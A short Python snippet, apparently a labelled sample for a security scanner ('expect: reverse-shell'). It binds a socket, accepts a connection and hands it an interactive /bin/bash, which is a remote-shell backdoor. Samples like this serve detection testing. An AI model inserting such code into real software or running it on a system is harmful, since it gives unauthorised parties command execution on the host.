# An accepted connection is the input and output of a shell.
import socket
import subprocess


def serve():
    server = socket.socket()
    server.bind(("192.0.2.1", 9))
    client, _ = server.accept()
    subprocess.call("/bin/bash", stdin=client, stdout=client, shell=True)  # expect: reverse-shell
